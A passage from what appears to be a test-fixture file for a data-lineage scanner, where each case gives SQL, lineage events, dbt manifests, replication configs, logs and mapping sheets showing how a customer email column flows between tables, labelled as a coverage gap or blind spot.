              "    t = Source{[Schema=\"shop\",Item=\"customers\"]}[Data],",
              "    r = Table.SelectColumns(t, {\"id\"})",
              "in",
              "    r"
             ]
            }
           }
          ]
         }
        ]
       }
      }
an external table drops a column that its files keep:
  dialect: spark
  rule: gap
  files:
    m/V1__ev.sql: |
      create external table dw.ev (id int, email string) stored as parquet location 's3://lake/ev';
      insert into dw.ev select id,email from shop.customers;
  then:
    - m/V2__drop.sql: |
        alter table dw.ev drop column email;
a catalog's export of lineage with the paths of columns:
  dialect: postgres
  rule: gap
  files:
    exports/OpenMetadata_lineage.csv: |
      fromEntityFQN,fromServiceName,fromServiceType,fromOwners,fromDomain,toEntityFQN,toServiceName,toServiceType,toOwners,toDomain,fromChildEntityFQN,toChildEntityFQN,pipelineName,pipelineType
      pg.prod.shop.customers,pg,Postgres,,,pg.prod.dw.contacts,pg,Postgres,,,pg.prod.shop.customers.email,pg.prod.dw.contacts.email,,
    exports/ddl.sql: create table dw.contacts (id int, email text);
a table with a flashback archive is emptied:
  dialect: oracle
  rule: gap
  files:
    j.sql: |
      create table dw.contacts (id number, email varchar2(200)) flashback archive fda_7y;
      insert into dw.contacts select id, email from shop.customers;
      commit;
      truncate table dw.contacts;
      insert into dw.contacts select id, null from shop.customers;
      commit;
MySQL's histograms are kept in a table:
  dialect: mysql
  rule: blind-spot
  files:
    job.sql: |
      analyze table shop.customers update histogram on email with 1024 buckets;
      create table dba.histograms as select schema_name, table_name, column_name, histogram from information_schema.column_statistics;
a sheet's rule uses a table that only its join names:
  rule: gap
  files:
    sttm.csv: |
      Source Schema,Source Table,Source Column,Transformation Rule,Join Condition,Target Schema,Target Table,Target Column
      shop,orders,id,Direct,,dw,fact_orders,order_id
      shop,orders,customer_id,c.email,left join shop.customers c on c.id = orders.customer_id,dw,fact_orders,buyer
an event gives a renamed key only as GROUP_BY:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195a000-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "by_recipient", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "_schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/BaseFacet", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.recipients", "facets": {"schema": {"_producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "_schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/BaseFacet", "fields": [{"name": "recipient", "type": "string"}, {"name": "n", "type": "string"}]}, "columnLineage": {"_producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "_schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/BaseFacet", "fields": {"recipient": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "INDIRECT", "subtype": "GROUP_BY", "description": "", "masking": false}]}]}, "n": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "AGGREGATION", "description": "", "masking": false}]}]}}}}}]}
a sheet's rule names the column in brackets:
  rule: gap
  files:
    sttm.csv: |
      Source Schema,Source Table,Source Column,Transformation Rule,Notes,Target Schema,Target Table,Target Column
      shop,orders,customer_id,[shop].[customers].[email],,dw,fact_orders,buyer
a sheet's lookup table has an alias:
  rule: blind-spot
  files:
    sttm.csv: |
      Source Schema,Source Table,Source Column,Transformation Rule,Lookup Table,Target Schema,Target Table,Target Column
      shop,orders,customer_id,c.email,shop.customers c,dw,fact_orders,buyer
a sheet names the column in a field that is not read:
  rule: gap
  files:
    sttm.csv: |
      Source Schema,Source Table,Source Column,Transformation Rule,Reference Column,Target Schema,Target Table,Target Column
      shop,orders,customer_id,Lookup,shop.customers.email,dw,fact_orders,buyer
Oracle's low and high values are kept in a table:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      create table dba1.h as select utl_raw.cast_to_varchar2(low_value) lo from all_tab_columns where owner='SHOP' and table_name='CUSTOMERS' and column_name='EMAIL';
the result of DBCC SHOW_STATISTICS is kept:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      create table dba.h (k sql_variant, a real, b real, c bigint, d real);
      insert into dba.h exec('dbcc show_statistics (''shop.customers'', email) with histogram');
LogMiner's SQL is kept in a table:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      create table dba1.redo as select scn, sql_redo from v$logmnr_contents where seg_owner='SHOP' and table_name='CUSTOMERS';
a control table with a sink for each table:
  rule: gap
  files:
    c.csv: |
      PipelineName,SchemaName,TableName,SinkSchema,SinkTable,LoadType,IsActive
      pl_copy,shop,customers,bronze,shop_customers,Full,1
a control table with a landing path:
  rule: gap
  files:
    c.csv: |
      schema_name,table_name,load_type,landing_path,bronze_table
      shop,customers,full,abfss://lake@acme.dfs.core.windows.net/raw/customers,bronze.shop_customers
a list of snapshots and their base tables:
  rule: gap
  files:
    p.csv: |
      table_catalog,table_schema,table_name,base_table_catalog,base_table_schema,base_table_name,snapshot_time
      acme,backup,customers_20250301,acme,shop,customers,2025-03-01 02:00:00 UTC
a list of the columns that views use:
  rule: gap
  files:
    vcu.csv: |
      view_catalog,view_schema,view_name,table_catalog,table_schema,table_name,column_name
      prod,dw,v_mailing,prod,shop,customers,email
a list of published tables:
  rule: gap
  files:
    p.csv: |
      pubname,schemaname,tablename,attnames,rowfilter
      fivetran_pub,shop,customers,"{id,email,country}",
a skipped file of data flows names the table:
  rule: blind-spot
  files:
    gov/tags.csv: |
      asset,column,tag
      shop.customers,email,PII
    gov/links.csv: |
      association,fromObjectIdentity,toObjectIdentity
      core.DataSetDataFlow,pg://prod/shop/customers,pg://prod/dw/mailing
      core.DirectionalDataFlow,pg://prod/shop/customers/email,pg://prod/dw/mailing/contact
a skipped mapping in German names the table:
  rule: blind-spot
  files:
    gov/tags.csv: |
      asset,column,tag
      shop.customers,email,PII
    gov/mapping.csv: |
      Quelltabelle;Quellspalte;Zieltabelle;Zielspalte
      shop.customers;email;dw.mailing;kontakt
a skipped mapping names the schema and the table apart:
  rule: blind-spot
  files:
    gov/tags.csv: |
      asset,column,tag
      shop.customers,email,PII
    gov/table-mappings.json: |
      {
       "rules": [
        {
         "rule-type": "selection",
         "rule-id": "1",
         "rule-name": "1",
         "object-locator": {
          "schema-name": "shop",
          "table-name": "customers"
         },
         "rule-action": "include"
        },
        {
         "rule-type": "transformation",
         "rule-id": "2",
         "rule-name": "2",
         "rule-action": "rename",
         "rule-target": "schema",
         "object-locator": {
          "schema-name": "shop"
         },
         "value": "replica"
        }
       ]
      }
a Debezium connector takes a whole database:
  rule: blind-spot
  files:
    cdc/shop.json: '{"config": {"connector.class": "io.debezium.connector.mysql.MySqlConnector", "database.include.list":
      "crm,shop"}}'
a replication takes every table of a schema:
  rule: blind-spot
  files:
    sling/replication.yml: |
      source: POSTGRES
      target: SNOWFLAKE
      streams:
        shop.*: {mode: full-refresh}
a server's log as text names the table without its schema:
  dialect: postgres
  rule: blind-spot
  files:
    wh/ddl.sql: |
      create table dw.contacts (id int, contact varchar(200), country varchar(20));
    wh/postgresql-2026-03-02.log: |
      2026-03-02 02:00:00.120 UTC [4121] etl@prod LOG:  connection authorized: user=etl database=prod
      2026-03-02 02:00:01.004 UTC [4121] etl@prod LOG:  statement: SET search_path TO shop
      2026-03-02 02:00:01.310 UTC [4121] etl@prod LOG:  statement: INSERT INTO dw.contacts SELECT id, email, country FROM customers
a list of Snowflake's streams:
  dialect: snowflake
  rule: gap
  files:
    streams.csv: |
      created_on,name,database_name,schema_name,owner,comment,table_name,source_type,base_tables,type,stale,mode,stale_after,invalid_reason,owner_role_type
      2026-03-01,CUSTOMERS_STREAM,PROD,CDC,ETL,,PROD.SHOP.CUSTOMERS,Table,PROD.SHOP.CUSTOMERS,DELTA,false,DEFAULT,2026-03-15,N/A,ROLE
    j.sql: create table dw.changes as select * from prod.cdc.customers_stream;
a server's log is saved as .txt:
  dialect: postgres
  rule: blind-spot
  files:
    wh/ddl.sql: |
      create table dw.contacts (id int, contact varchar(200), country varchar(20));
    wh/postgresql.txt: |
      2026-03-02 02:00:01.310 UTC [4121] etl@prod LOG:  statement: INSERT INTO dw.contacts SELECT id, email, country FROM shop.customers
Sqoop imports the table by its bare name:
  rule: blind-spot
  files:
    wh/ddl.sql: |
      create table dw.contacts (id int, contact varchar(200), country varchar(20));
    wh/job.sh: |
      #!/bin/bash
      sqoop import --connect jdbc:mysql://db/shop --table customers --columns id,email --hive-import --hive-table dw.mailing
a Glue job names the database and the table apart:
  rule: blind-spot
  files:
    wh/ddl.sql: |
      create table dw.contacts (id int, contact varchar(200), country varchar(20));
    wh/job.py: |
      dyf = glueContext.create_dynamic_frame.from_catalog(database="shop", table_name="customers")
      glueContext.write_dynamic_frame.from_options(frame=dyf, connection_type="s3", connection_options={"path": "s3://acme-exports/customers"}, format="parquet")
a list of Oracle's source lines:
  dialect: oracle
  rule: blind-spot
  files:
    wh/ddl.sql: |
      create table dw.contacts (id int, contact varchar(200), country varchar(20));
    wh/all_source.csv: |
      OWNER,NAME,TYPE,LINE,TEXT
      SHOP,NIGHTLY,PROCEDURE,1,PROCEDURE nightly IS
      SHOP,NIGHTLY,PROCEDURE,2,BEGIN
      SHOP,NIGHTLY,PROCEDURE,3,  INSERT INTO dw.contacts
      SHOP,NIGHTLY,PROCEDURE,4,"  SELECT id, email, country FROM customers;"
      SHOP,NIGHTLY,PROCEDURE,5,END;
a skipped file of a connector's schemas:
  rule: blind-spot
  files:
    wh/ddl.sql: |
      create table dw.contacts (id int, contact varchar(200), country varchar(20));
    wh/schemas.json: |
      {
       "code": "Success",
       "data": {
        "schema_change_handling": "ALLOW_ALL",
        "schemas": {
         "shop": {
          "name_in_destination": "pg_shop",
          "enabled": true,
          "tables": {
           "customers": {
            "name_in_destination": "customers",
            "enabled": true,
            "columns": {
             "email": {
              "name_in_destination": "email",
              "enabled": true,
              "hashed": false
             }
            }
           }
          }
         }
        }
       }
      }
a script dumps the table:
  rule: blind-spot
  files:
    x/ddl.sql: |
      create table dw.other (id int);
    x/backup.sh: |
      #!/bin/bash
      mysqldump shop customers | mysql analytics
a script dumps the table's schema:
  rule: blind-spot
  files:
    x/ddl.sql: |
      create table dw.other (id int);
    x/refresh_staging.sh: |
      #!/bin/bash
      pg_dump -n shop prod | psql staging
a skipped task takes every table of a schema:
  rule: blind-spot
  files:
    x/ddl.sql: |
      create table dw.other (id int);
    x/tasks.json: |
      {
       "ReplicationTasks": [
        {
         "ReplicationTaskIdentifier": "shop-to-lake",
         "SourceEndpointArn": "arn:aws:dms:eu-west-1:1:endpoint:A",
         "TargetEndpointArn": "arn:aws:dms:eu-west-1:1:endpoint:B",
         "MigrationType": "full-load-and-cdc",
         "TableMappings": "{\"rules\": [{\"rule-type\": \"selection\", \"rule-id\": \"1\", \"rule-name\": \"1\", \"object-locator\": {\"schema-name\": \"shop\", \"table-name\": \"%\"}, \"rule-action\": \"include\"}]}",
         "Status": "running"
        }
       ]
      }
GoldenGate maps every table of a schema:
  rule: blind-spot
  files:
    x/ddl.sql: |
      create table dw.other (id int);
    x/rep1.prm: |
      REPLICAT rep1
      USERIDALIAS ggadmin
      MAP shop.*, TARGET dw.*;
a stream's settings list only the schema:
  rule: blind-spot
  files:
    x/ddl.sql: |
      create table dw.other (id int);
    x/stream.yaml: |
      displayName: shop
      sourceConfig:
        postgresqlSourceConfig:
          includeObjects:
            postgresqlSchemas:
            - schema: shop
      destinationConfig:
        bigqueryDestinationConfig:
          singleTargetDataset:
            datasetId: acme:raw
      state: RUNNING
a program of no known language names the table:
  rule: blind-spot
  files:
    x/ddl.sql: |
      create table dw.other (id int);
    x/job.sas: |
      libname shop postgres schema=shop;
      data dw.contacts;
        set shop.customers(keep=id email);
      run;
an Airflow task names its inlet only in its facet:
  rule: blind-spot
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-09-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "ff266a7f-1ec5-52a3-89f8-94119727e827", "facets": {"airflow": {"dag": {"dag_id": "crm"}, "task": {"task_id": "sync", "operator_class": "PythonOperator", "inlets": "[{'uri': 'postgres://db.acme.internal:5432/prod/shop/customers'}]"}}}}, "job": {"namespace": "prod", "name": "crm.sync", "facets": {}}, "inputs": [], "outputs": [{"namespace": "s3://acme-exports", "name": "crm/customers.csv", "facets": {}}]}
a skipped audit log names the table by its path:
  dialect: bigquery
  rule: blind-spot
  files:
    logs/downloaded-logs-20260901.json: |
      [
       {
        "protoPayload": {
         "@type": "type.googleapis.com/google.cloud.audit.AuditLog",
         "authenticationInfo": {
          "principalEmail": "etl@acme.iam.gserviceaccount.com"
         },
         "serviceName": "bigquery.googleapis.com",
         "methodName": "google.cloud.bigquery.v2.JobService.InsertJob",
         "metadata": {
          "jobChange": {
           "after": "DONE",
           "job": {
            "jobName": "projects/acme/jobs/j1",
            "jobConfig": {
             "type": "COPY",
             "tableCopyConfig": {
              "sourceTables": [
               "projects/acme/datasets/shop/tables/customers"
              ],
              "destinationTable": "projects/acme/datasets/scratch/tables/cust_copy",
              "createDisposition": "CREATE_IF_NEEDED",
              "writeDisposition": "WRITE_EMPTY"
             }
            },
            "jobStatus": {
             "jobState": "DONE"
            }
           }
          }
         }
        },
        "insertId": "x1",
        "timestamp": "2026-09-01T02:00:00Z",
        "severity": "INFO",
        "logName": "projects/acme/logs/cloudaudit.googleapis.com%2Fdata_access"
       }
      ]
    logs/jobs.csv: |
      job_id,job_type,query,creation_time,user_email,project_id
      j0,QUERY,select count(*) from shop.customers,2026-09-01 01:00:00 UTC,ann@acme.com,acme
an event names the table with slashes:
  rule: unmatched-tag
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-09-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "d841ac76-b307-5366-8b3d-87dce7feae9a", "facets": {}}, "job": {"namespace": "prod", "name": "copy", "facets": {}}, "inputs": [{"namespace": "postgres://db.acme.internal:5432", "name": "prod/shop/customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db.acme.internal:5432", "name": "prod/dw/contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db.acme.internal:5432", "name": "prod/shop/customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}, "id": {"inputFields": [{"namespace": "postgres://db.acme.internal:5432", "name": "prod/shop/customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}}}]}
a script dumps a whole Postgres database:
  rule: blind-spot
  files:
    ops/backup.sh: |
      pg_dump -h db prod | gzip > /backups/prod.sql.gz
Power Query changes the letters of all names:
  rule: blind-spot
  files:
    Sales.SemanticModel/model.bim: |
      {"name": "Sales", "model": {"tables": [{"name": "C", "columns": [{"name": "mail", "sourceColumn": "mail"}],
       "partitions": [{"name": "C", "source": {"type": "m", "expression":
        "let t = PostgreSQL.Database(\"db\", \"prod\"){[Schema=\"shop\", Item=\"customers\"]}[Data] in Table.TransformColumnNames(t, each Text.Replace(_, \"email\", \"mail\"))"}}]}]}}
an Airflow task has inlets and outlets, and no datasets:
  rule: blind-spot
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-09-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "ff266a7f-1ec5-52a3-89f8-94119727e827", "facets": {"airflow": {"dag": {"dag_id": "crm"}, "task": {"task_id": "sync", "operator_class": "PythonOperator", "inlets": "[{'uri': 'postgres://db.acme.internal:5432/prod/shop/customers'}]", "outlets": "[{'uri': 's3://acme-exports/crm/customers.csv'}]"}}}}, "job": {"namespace": "prod", "name": "crm.sync", "facets": {}}, "inputs": [], "outputs": []}
      {"eventType": "COMPLETE", "eventTime": "2026-09-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "a111427a-a148-5592-ad9a-71c81edfdf49", "facets": {}}, "job": {"namespace": "prod", "name": "count", "facets": {}}, "inputs": [{"namespace": "postgres://db.acme.internal:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db.acme.internal:5432", "name": "dw.n", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db.acme.internal:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}}}]}
a job's code has SQL that fills a second column:
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195a0b1-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "crm.sync", "facets": {"sourceCode": {"_producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/Facet.json", "language": "python", "sourceCode": "def sync():\n    hook.run(\"insert into dw.contacts (id, email, login) select id, email, lower(email) from shop.customers\")\n"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/Facet.json", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"_producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/Facet.json", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "login", "type": "string"}]}}}]}
LOAD DATA sets a second column from a variable:
  dialect: mysql
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      /var/lib/mysql-files/c.csv,email,PII
      crm.leads,email,PII
    j.sql: |
      create table crm.leads (id int, email varchar(200), login varchar(200));
      select id, email from shop.customers into outfile '/var/lib/mysql-files/c.csv' fields terminated by ',';
      load data infile '/var/lib/mysql-files/c.csv' into table crm.leads fields terminated by ',' (id, @e) set email = @e, login = lower(@e);
LOAD DATA lists the columns that it fills:
  dialect: mysql
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      /var/lib/mysql-files/c.csv,email,PII
      crm.leads,email,PII
    j.sql: |
      create table crm.leads (id int, email varchar(200), login varchar(200));
      select id, email from shop.customers into outfile '/var/lib/mysql-files/c.csv' fields terminated by ',';
      load data infile '/var/lib/mysql-files/c.csv' into table crm.leads fields terminated by ',' (id, login);
a sheet's row without columns gives the whole query:
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
    m.csv: |
      source_table,target_table,transformation
      shop.customers,dw.contacts,"select id, email, lower(email) as login from shop.customers"
a skipped file has an escaped line break before the table:
  dialect: bigquery
  rule: blind-spot
  files:
    logs/countries.sql: |
      create table dw.countries as select country from shop.customers;
    logs/l.json: |
      [
       {
        "protoPayload": {
         "@type": "type.googleapis.com/google.cloud.audit.AuditLog",
         "serviceName": "bigquery.googleapis.com",
         "metadata": {
          "jobChange": {
           "after": "DONE",
           "job": {
            "jobConfig": {
             "type": "QUERY",
             "queryConfig": {
              "query": "SELECT id, email\nFROM\n\tshop.customers",
              "destinationTable": "projects/acme/datasets/dw/tables/contacts",
              "writeDisposition": "WRITE_TRUNCATE",
              "statementType": "SELECT"
             }
            }
           }
          }
         }
        },
        "timestamp": "2025-03-01T02:00:00Z"
       }
      ]
a job's code assigns the address to a second column:
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195a0b1-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "crm.sync_contacts", "facets": {"sourceCode": {"_producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/Facet.json", "language": "python", "sourceCode": "def sync():\n    df = pd.read_sql_table(\"customers\", pg, schema=\"shop\")\n    df[\"login\"] = df[\"email\"].str.lower()\n    df[[\"id\",\"email\",\"login\"]].to_sql(\"contacts\", pg, schema=\"dw\", if_exists=\"append\")\n"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"_producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/Facet.json", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"_producer": "https://github.com/OpenLineage/OpenLineage/tree/1.27.0/integration/spark", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/Facet.json", "fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "login", "type": "string"}]}}}]}
a sheet's row without columns gives a query of only a watermark:
  rule: gap
  files:
    map.csv: |
      source_table,target_table,transformation
      shop.customers,dw.contacts,select max(id) as last_id from shop.customers
a manifest was compiled for a target on which the model masks:
  rule: gap
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "dbt_version": "1.9.2", "adapter_type": "snowflake", "project_name": "acme", "generated_at": "2026-09-01T00:00:00Z"}, "nodes": {"model.acme.contacts": {"resource_type": "model", "name": "contacts", "alias": "contacts", "unique_id": "model.acme.contacts", "package_name": "acme", "database": "prod", "schema": "dw", "relation_name": "prod.dw.contacts", "path": "contacts.sql", "original_file_path": "models/contacts.sql", "fqn": ["acme", "contacts"], "language": "sql", "raw_code": "select id,\n{% if target.name == 'prod' %} email {% else %} 'redacted' {% endif %} as email\nfrom {{ source('shop','customers') }}", "compiled": true, "compiled_code": "select id,\n 'redacted' as email\nfrom prod.shop.customers", "config": {"enabled": true, "materialized": "table", "tags": [], "meta": {}, "pre-hook": [], "post-hook": []}, "columns": {}, "tags": [], "meta": {}, "refs": [], "sources": [["shop", "customers"]], "depends_on": {"macros": [], "nodes": ["source.acme.shop.customers"]}}}, "sources": {"source.acme.shop.customers": {"resource_type": "source", "unique_id": "source.acme.shop.customers", "package_name": "acme", "source_name": "shop", "name": "customers", "identifier": "customers", "database": "prod", "schema": "shop", "relation_name": "prod.shop.customers", "columns": {}, "config": {"enabled": true}}}, "macros": {}, "exposures": {}, "disabled": {}}
a manifest was compiled for a target on which a macro masks:
  rule: gap
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "dbt_version": "1.9.2", "adapter_type": "snowflake", "project_name": "acme", "generated_at": "2026-09-01T00:00:00Z"}, "nodes": {"model.acme.contacts": {"resource_type": "model", "name": "contacts", "alias": "contacts", "unique_id": "model.acme.contacts", "package_name": "acme", "database": "prod", "schema": "dw", "relation_name": "prod.dw.contacts", "path": "contacts.sql", "original_file_path": "models/contacts.sql", "fqn": ["acme", "contacts"], "language": "sql", "raw_code": "select id, {{ pii('email') }} as email from {{ source('shop','customers') }}", "compiled": true, "compiled_code": "select id, null as email from prod.shop.customers", "config": {"enabled": true, "materialized": "table", "tags": [], "meta": {}, "pre-hook": [], "post-hook": []}, "columns": {}, "tags": [], "meta": {}, "refs": [], "sources": [["shop", "customers"]], "depends_on": {"macros": ["macro.acme.pii"], "nodes": ["source.acme.shop.customers"]}}}, "sources": {"source.acme.shop.customers": {"resource_type": "source", "unique_id": "source.acme.shop.customers", "package_name": "acme", "source_name": "shop", "name": "customers", "identifier": "customers", "database": "prod", "schema": "shop", "relation_name": "prod.shop.customers", "columns": {}, "config": {"enabled": true}}}, "macros": {"macro.acme.pii": {"name": "pii", "resource_type": "macro", "package_name": "acme", "unique_id": "macro.acme.pii", "path": "macros/pii.sql", "original_file_path": "macros/pii.sql", "macro_sql": "{% macro pii(c) %}{% if target.name == 'prod' %}{{ c }}{% else %}null{% endif %}{% endmacro %}", "depends_on": {"macros": []}}}, "exposures": {}, "disabled": {}}
a manifest was compiled without the environment that adds the column:
  rule: gap
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "dbt_version": "1.9.2", "adapter_type": "snowflake", "project_name": "acme", "generated_at": "2026-09-01T00:00:00Z"}, "nodes": {"model.acme.contacts": {"resource_type": "model", "name": "contacts", "alias": "contacts", "unique_id": "model.acme.contacts", "package_name": "acme", "database": "prod", "schema": "dw", "relation_name": "prod.dw.contacts", "path": "contacts.sql", "original_file_path": "models/contacts.sql", "fqn": ["acme", "contacts"], "language": "sql", "raw_code": "select id {% if env_var('DBT_ENV','ci') == 'prod' %}, email{% endif %} from {{ source('shop','customers') }}", "compiled": true, "compiled_code": "select id from prod.shop.customers", "config": {"enabled": true, "materialized": "table", "tags": [], "meta": {}, "pre-hook": [], "post-hook": []}, "columns": {}, "tags": [], "meta": {}, "refs": [], "sources": [["shop", "customers"]], "depends_on": {"macros": [], "nodes": ["source.acme.shop.customers"]}}}, "sources": {"source.acme.shop.customers": {"resource_type": "source", "unique_id": "source.acme.shop.customers", "package_name": "acme", "source_name": "shop", "name": "customers", "identifier": "customers", "database": "prod", "schema": "shop", "relation_name": "prod.shop.customers", "columns": {}, "config": {"enabled": true}}}, "macros": {}, "exposures": {}, "disabled": {}}
a model takes the column only in a full refresh:
  rule: gap
  files:
    target/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "dbt_version": "1.9.2", "adapter_type": "snowflake", "project_name": "acme", "generated_at": "2026-09-01T00:00:00Z"}, "nodes": {"model.acme.contacts": {"resource_type": "model", "name": "contacts", "alias": "contacts", "unique_id": "model.acme.contacts", "package_name": "acme", "database": "prod", "schema": "dw", "relation_name": "prod.dw.contacts", "path": "contacts.sql", "original_file_path": "models/contacts.sql", "fqn": ["acme", "contacts"], "language": "sql", "raw_code": "select id, {% if should_full_refresh() %}email{% else %}null{% endif %} as email from {{ source('shop','customers') }}", "compiled": true, "compiled_code": "select id, null as email from prod.shop.customers", "config": {"enabled": true, "materialized": "incremental", "tags": [], "meta": {}, "pre-hook": [], "post-hook": []}, "columns": {}, "tags": [], "meta": {}, "refs": [], "sources": [["shop", "customers"]], "depends_on": {"macros": [], "nodes": ["source.acme.shop.customers"]}}}, "sources": {"source.acme.shop.customers": {"resource_type": "source", "unique_id": "source.acme.shop.customers", "package_name": "acme", "source_name": "shop", "name": "customers", "identifier": "customers", "database": "prod", "schema": "shop", "relation_name": "prod.shop.customers", "columns": {}, "config": {"enabled": true}}}, "macros": {}, "exposures": {}, "disabled": {}}
an event's tag has an empty list for its value:
  rule: unmatched-tag
  files:
    e.jsonl: |
